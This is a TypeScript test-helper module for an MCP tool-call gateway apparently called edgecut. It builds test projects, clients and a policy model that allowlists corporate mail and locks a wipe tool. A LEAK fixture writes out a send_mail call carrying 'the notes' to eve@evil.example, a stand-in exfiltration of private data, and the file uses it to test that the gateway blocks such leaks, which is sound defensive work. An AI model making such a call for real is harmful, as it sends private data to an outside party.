import { spawn } from 'node:child_process';
import { once } from 'node:events';
import { existsSync, readdirSync, readFileSync, realpathSync, writeFileSync } from 'node:fs';
import { join } from 'node:path';
import { createInterface } from 'node:readline';
import { serve } from '@hono/node-server';
import { Client, InMemoryTransport, StreamableHTTPClientTransport } from '@modelcontextprotocol/client';
import { StdioClientTransport } from '@modelcontextprotocol/client/stdio';
import { serveStdio } from '@modelcontextprotocol/server/stdio';
import { onTestFinished, vi } from 'vitest';
import { Gateway } from '../../src/enforce/gateway/gateway.ts';
import { createServer } from '../../src/enforce/gateway/server.ts';
import { CLI, edgecut, folderWith, ROOT } from '../support/cli.ts';

export const REVISIONS = ['2025-11-25', '2026-07-28'];
export const TOKEN = 'a-token-for-these-tests';
export const fixture = (name) => join(ROOT, 'tests/gateway/fixtures', name);
export const node = (...args) => ({ command: process.execPath, args });
export const textOf = (result) => result.content.map(({ text }) => text).join('\n');
export const eventually = (check) => vi.waitFor(check, { timeout: 20_000, interval: 25 });

/** The first block of this language on a page of the manual. */
export const documented = (page, language) =>
  readFileSync(join(ROOT, 'docs/reference', page), 'utf8')
    .split(`\`\`\`${language}\n`)[1]
    .split('```')[0];

export const MODEL = {
  edgecut: 1,
  runtime: { mediated: true },
  sources: { inbox: { trust: 'untrusted' }, notes: { trust: 'internal', private: true } },
  tools: {
    read_mail: { reads: ['inbox'], effects: [] },
    read_notes: { reads: ['notes'] },
    send_mail: { effects: ['send'], destinations: ['to'] },
    wipe: { effects: ['delete'] },
    pay: { effects: ['pay'] },
  },
  sessions: { assistant: { tools: ['read_mail', 'read_notes', 'send_mail', 'wipe'] } },
  controls: {
    colleagues: { kind: 'allowlist', on: ['send_mail'], allow: ['*@corp.example'] },
    no_wiping: { kind: 'lock', on: ['wipe'] },
  },
};
export const LEAK = { name: 'send_mail', arguments: { to: 'eve@evil.example', body: 'the notes' } };
export const MAIL_SERVERS = {
  mail: { tools: ['read_mail', 'send_mail'] },
  notes: { tools: ['read_notes', 'wipe', 'pay'] },
};

export function newClient(revision, answer?, capabilities = {}, name = 'test') {
  const client = new Client(
    { name, version: '1' },
    {
      capabilities: { ...(answer && { elicitation: { form: {} } }), ...capabilities },
      versionNegotiation: { mode: revision === REVISIONS[0] ? 'legacy' : { pin: revision } },
    },
  );
  if (answer) client.setRequestHandler('elicitation/create', ({ params }) => answer(params));
  onTestFinished(() => client.close());
  return client;
}

/** A project with a home folder of its own. A server with `tools` is the plain server; any other is a config entry. */
export function newProject(servers = {}, model?, files = {}) {
  const root = realpathSync(folderWith({ 'project/.git/HEAD': '', 'home/.keep': '', ...files }));
  const [folder, home] = [join(root, 'project'), join(root, 'home')];
  const state = join(home, '.local/state/edgecut');
  const config = join(folder, 'servers.json');
  const settingsOf = (name) => join(root, `${name}.json`);
  const setServer = (name, settings) => writeFileSync(settingsOf(name), JSON.stringify(settings));
  const entries = Object.entries(servers).map(([name, server]) => {
    if (!server.tools) return [name, server];
    setServer(name, server);
    return [name, { ...node(fixture('plain-server.mjs'), settingsOf(name)), ...server.entry }];
  });
  writeFileSync(config, JSON.stringify({ mcpServers: Object.fromEntries(entries) }));
  if (model) writeFileSync(join(folder, 'edgecut.json'), JSON.stringify(model));
  // Nothing of the machine's own state or agents may reach the command.
  const env = { ...Object.fromEntries(Object.keys(process.env).map((name) => [name, undefined])), HOME: home };
  vi.stubEnv('HOME', home);
  onTestFinished(() => void vi.unstubAllEnvs());
  const lines = (path) =>
    existsSync(path)
      ? readFileSync(path, 'utf8')
          .split('\n')
          .filter(Boolean)
          .map((line) => JSON.parse(line))
      : [];
  const stateFile = (name) => join(state, 'projects', readdirSync(join(state, 'projects'))[0], name);

  return {
    root,
    folder,
    state,
    config,
    setServer,
    stateFile,
    received: (name, method = 'tools/call') =>
      lines(`${settingsOf(name)}.log`).filter((message) => message.method === method),
    audit: () => lines(stateFile('audit.jsonl')),
    run: (args, options = {}) => edgecut(args, { cwd: folder, ...options, env: { ...env, ...options.env } }),

    /** A gateway in this process. */
    async open({ revision = REVISIONS[0], answer = undefined, ...options } = {}) {
      const gateway = await Gateway.open({ config, stateDir: state, timeout: 30, ...options });
      onTestFinished(() => gateway.close());
      gateway.offer(answer ? { elicitation: { form: {} } } : {});
      const [near, far] = InMemoryTransport.createLinkedPair();
      serveStdio(({ era }) => createServer(gateway, era), { transport: far });
      const client = newClient(revision, answer);
      await client.connect(near);
      return client;
    },

    async overStdio(client, extraEnv = {}) {
      const launch = { ...node(CLI, 'gateway', '--config', config), env: { HOME: home, ...extraEnv } };
      // Again here, so that the gateway ends before its folder is removed.
      onTestFinished(() => client.close());
      await client.connect(new StdioClientTransport({ ...launch, stderr: 'ignore' }));
      return client;
    },

    async listen(extraEnv = { EDGECUT_GATEWAY_TOKEN: TOKEN }) {
      const args = [CLI, 'gateway', '--config', config, '--http', '0'];
      const child = spawn(process.execPath, args, {
        env: { HOME: home, ...extraEnv },
        stdio: ['ignore', 'ignore', 'pipe'],
      });
      const ended = once(child, 'exit');
      onTestFinished(async () => void (await (child.kill() && ended)));
      for await (const line of createInterface({ input: child.stderr })) {
        const url = /http:\S+/.exec(line)?.[0];
        if (!url) continue;
        child.stderr.resume();
        return url;
      }
      throw new Error('The gateway did not start.');
    },
  };
}

export async function overHttp(client, url, token = TOKEN) {
  const requestInit = { headers: { Authorization: `Bearer ${token}` } };
  await client.connect(new StreamableHTTPClientTransport(new URL(url), { requestInit }));
  return client;
}

export async function serveLocally(fetch) {
  const server = serve({ fetch, hostname: '127.0.0.1', port: 0, overrideGlobalObjects: false });
  await once(server, 'listening');
  onTestFinished(() => void server.close().closeAllConnections());
  return `http://127.0.0.1:${server.address().port}/mcp`;
}
